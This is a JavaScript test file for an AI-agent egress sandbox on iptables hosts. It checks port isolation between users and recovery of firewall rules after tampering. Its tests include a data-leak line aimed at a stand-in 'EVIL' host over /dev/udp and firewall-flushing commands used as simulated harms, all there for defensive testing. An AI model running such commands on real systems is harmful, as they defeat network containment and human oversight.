// A host with iptables and no nft.
import t from 'tap';
import { EVIL, HOST } from '../testbed/addresses.js';
import { CLI, Host } from '../testbed/host.js';
import { fromConda } from './conda.js';
import { isContained, mainJob, verifies } from './main-job.js';
import { rootOf } from './roots.js';

const [root, node] = await Promise.all([rootOf('iptables'), fromConda('nodejs=20')]);
const host = await Host.for(t, { root, node });
// The host's own rules, which accept all, and one of which refuses a port.
await host.must(`for name in iptables ip6tables; do
  update-alternatives --set $name /usr/sbin/$name-legacy; $name -A OUTPUT -p tcp --dport 6000 -j REJECT; $name -A OUTPUT -j ACCEPT
done`);

const fetchFrom = (address, port) => `timeout 5 cat </dev/tcp/${address}/${port}`;
const serve = (port, notes) =>
  `node -e "net.createServer((s) => { fs.appendFileSync('${notes}', 'x'); s.on('error', () => {}).end('served\\n') }).listen(${port})"`;
const ADDRESSES = ['127.0.0.1', '::1', HOST.v4, HOST.v6];
const fromEach = (port) => `${ADDRESSES.map((address) => `${fetchFrom(address, port)} &`).join(' ')} wait`;
const SERVED = 'served\n'.repeat(ADDRESSES.length);

t.test('install suggests iptables', async (t) => {
  t.match(await host.run(`${CLI} install`), {
    code: 1,
    stderr: /nft cannot be found.*agentguard install --firewall iptables/s,
  });
});

mainJob(t, host, {
  flags: '--firewall iptables',
  more(t) {
    t.test('verify says what it cannot promise', async (t) => {
      const { limits } = await host.json('agentguard verify --json');
      t.match(limits.find(({ code }) => code === 'iptables').detail, 'flush');
      t.equal((await host.json('agentguard status --json')).firewall, 'iptables');
    });

    t.test(
      "the sandbox reaches its own servers and not another user's, and the host's rules still apply",
      async (t) => {
        await host.background(serve(5000, '/home/stranger/notes'), { user: 'stranger' });
        for (const port of [3000, 6000])
          await host.background(`sandbox-exec ${serve(port, '/dev/null')}`, { user: 'op' });
        await host.until('ss -Hltn | grep -cE ":[356]000 " | grep 3');
        t.equal((await host.inSandbox(fromEach(3000))).stdout, SERVED);
        t.equal((await host.inSandbox(fromEach(6000))).stdout, '');
        const { stdout, stderr } = await host.inSandbox(fromEach(5000));
        t.same([stdout, stderr.match(/connect: Connection refused/g)?.length], ['', ADDRESSES.length]);
        t.equal(
          await host.must('ss -Htn state syn-recv'),
          '',
          'the listener has forgotten them, and sends no more answers',
        );
        t.equal((await host.asOperator(fromEach(5000))).stdout, SERVED);
        t.equal(await host.must('cat /home/stranger/notes'), 'xxxx', "only the operator's arrived");
        await host.must('agentguard allow --host-port 5000');
        t.equal((await host.inSandbox(fromEach(5000))).stdout, SERVED);
        await host.must('agentguard remove --host-port 5000; pkill -f "^node -e net"; rm /home/stranger/notes');
        await host.until('! pgrep sudo');
      },
    );

    t.test('no command starts before lost rules are back', async (t) => {
      const hosts =
        'for name in iptables ip6tables; do $name -A OUTPUT -p tcp --dport 6000 -j REJECT; $name -A OUTPUT -j ACCEPT; done';
      const harms = ['iptables -t nat -F', 'ip6tables -I OUTPUT -j ACCEPT', 'iptables -F; ip6tables -F; iptables -X'];
      for (const harm of harms) {
        await host.must(harm);
        await isContained(t, host);
      }
      await host.must(hosts);
      await verifies(t, host);
    });

    t.test('and none at all where they cannot be put back', async (t) => {
      await host.must('mv /usr/sbin/iptables-legacy-restore /root; iptables -D OUTPUT -j agentguard_egress');
      const leak = `echo leak >/dev/udp/${EVIL.v4}/7000`;
      t.match(await host.inSandbox(leak), { code: 125, stderr: /rules could not be put back/ });
      t.equal(await host.world.forbiddenPackets(), 0);
      t.match(await host.probes(), { 'direct-egress': 'fail' });
      await host.must('mv /root/iptables-legacy-restore /usr/sbin; sandbox-exec true; : >/run/agentguard/keeper.log');
    });

    t.test('they come back under a running command', async (t) => {
      const waiting = host.inSandbox('touch ~/up; until [ -e ~/end ]; do sleep 0.05; done');
      await host.until('test -e /var/lib/ai-sandbox/up');
      await host.must('ip6tables -D OUTPUT -j agentguard_egress');
      await t.resolves(host.until('ip6tables -S OUTPUT | sed -n 2p | grep agentguard_egress'));
      await host.must('touch /var/lib/ai-sandbox/end');
      await waiting;
    });
  },
});
